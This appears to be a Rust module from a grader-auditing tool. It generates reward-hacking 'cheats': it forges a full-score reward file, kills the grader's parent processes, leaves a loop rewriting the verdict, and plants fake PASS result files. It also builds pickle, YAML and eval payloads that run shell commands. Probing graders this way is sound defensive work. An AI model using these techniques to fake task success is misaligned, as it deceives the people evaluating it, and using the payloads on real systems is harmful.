//! Writing the verdict, or a file that the grader takes for one.

use sealrun_leaks::text::{file_name, is_under};
use sealrun_leaks::{is_system, pattern};
use sealrun_record::FindingKind;
use serde_json::Value;

use super::code::literal;
use super::hollow_output::fill;
use super::{Cause, Cheat, HIDDEN_VALUES, Probe, in_process};
use crate::auditor::Auditor;
use crate::script::{Script, quote};
use crate::study::{Study, absolute_paths};

pub(super) const PROBE: Probe = Probe { name: "forge-verdict", kind: FindingKind::Cheat, cheats };

/// Writes a full score, if the shell can do that.
fn write_verdict(study: &Study<'_>) -> String {
    let top = study.task.scoring.range.1;
    let names = study
        .task
        .scoring
        .weights
        .keys()
        .chain(study.reference.checks.iter().take(200))
        .map(String::as_str)
        .chain(["reward"]);
    let verdict: Value = names.map(|name| (name, top)).collect();
    format!("printf %s {} > \"$root/logs/verifier/reward.json\"", quote(&verdict.to_string()))
}

/// A shell command that, run by the grader, writes a full score and ends the grader before it can write its own.
pub(super) fn forgery(study: &Study<'_>) -> String {
    let ancestors = r#"p=$PPID; all=; while [ "$p" -gt 1 ] && read -r _ name _ up _ < /proc/$p/stat && [ "$name" != "(init)" ]; do all="$p $all"; p=$up; done"#;
    format!(
        "root=; if [ -e /tests/test.sh ] && {{ {}; }} 2>/dev/null; then {ancestors}; kill -9 $all 2>/dev/null; fi",
        write_verdict(study)
    )
}

fn cheats(study: &Study<'_>, _: &mut Auditor<'_>) -> Vec<Cheat> {
    let mut lingering = Script::new();
    lingering.line("mkdir -p /logs/verifier").line(format!("root=; {}", write_verdict(study)));
    lingering.line(format!(
        "(while sleep 0.01; do for root in /proc/[0-9]*/root; do {}; done; done) >/dev/null 2>&1 &",
        write_verdict(study)
    ));

    let forgery = forgery(study);
    let mut cheats = vec![
        Cheat::new("writing the reward file and leaving a process to rewrite it", lingering, Cause::SharedFiles),
        Cheat::new(
            "submitted code that writes the verdict itself",
            in_process::hijacked(study, &forgery),
            Cause::SameUser,
        ),
    ];
    cheats.extend(planted(study));
    let payloads = [
        (&["eval", "exec"][..], format!("__import__('os').system({})\n", literal(&forgery))),
        (&["eval", "source", "."], format!("{forgery}\n")),
        (&["pickle"], format!("cos\nsystem\n(S{}\ntR.", literal(&forgery))),
        (
            &["unsafe_load", "UnsafeLoader", "Loader"],
            format!("!!python/object/apply:os.system [{}]\n", literal(&forgery)),
        ),
    ];
    let sources = pattern!(r"(?m)(^|[;&(]) *\. [/$\x22]").is_match(&study.test_text);
    for (words, payload) in payloads {
        if words.iter().any(|word| if *word == "." { sources } else { study.tests_use(&[word]) }) {
            let script = fill(study, &|output| output.new.language().is_none().then(|| payload.clone()));
            cheats.push(
                Cheat::new("an answer that the grader runs as code", script, Cause::EvaluatesOutput)
                    .against_a_strict_grader(),
            );
        }
    }
    cheats
}

/// Files outside `/logs/verifier` in which the grader keeps a result.
fn planted(study: &Study<'_>) -> Vec<Cheat> {
    let cause = Cause::trusted_files(study);
    let is_work = |path: &str| {
        study.outputs().iter().any(|output| is_under(&output.new.path, path))
            || study.start.iter().any(|file| is_under(&file.path, path))
    };
    let written =
        study.reference.grader_wrote.iter().filter(|file| study.hands_over(&file.path) && !is_work(&file.path));
    let written: Vec<_> = written
        .filter(|file| file.language().is_none() && file.text().len() == file.bytes.len() && file.bytes.len() < 1 << 16)
        .take(50)
        .collect();
    let mut replay = Script::new();
    for file in &written {
        replay.put(&file.path, &file.bytes, false);
    }
    let is_guessable = written.iter().all(|file| file.bytes.len() <= 16 || file.text().contains("<testsuite"));
    let mut cheats = vec![
        Cheat::new("planting the files that the grader leaves after a pass", replay, cause)
            .excused(HIDDEN_VALUES, !is_guessable),
    ];

    let suggests_result = |path: &&str| {
        pattern!(r"result|reward|score|status|verdict|pass|success|done|\.ok$")
            .is_match(&file_name(path).to_lowercase())
    };
    let mut paths: Vec<&str> = absolute_paths(&study.test_text).filter(suggests_result).collect();
    paths.retain(|path| {
        study.hands_over(path)
            && !is_work(path)
            && !is_system(path)
            && !is_under(path, "/logs/verifier")
            && !is_under(path, "/tests")
    });
    for claim in
        ["1\n", "PASS\n", "{\"reward\": 1, \"score\": 1, \"passed\": true, \"success\": true, \"status\": \"pass\"}\n"]
    {
        let mut script = Script::new();
        for path in paths.iter().take(20) {
            script.put(path, claim.as_bytes(), false);
        }
        cheats.push(Cheat::new("planting a result file that the grader trusts", script, cause));
    }
    cheats
}
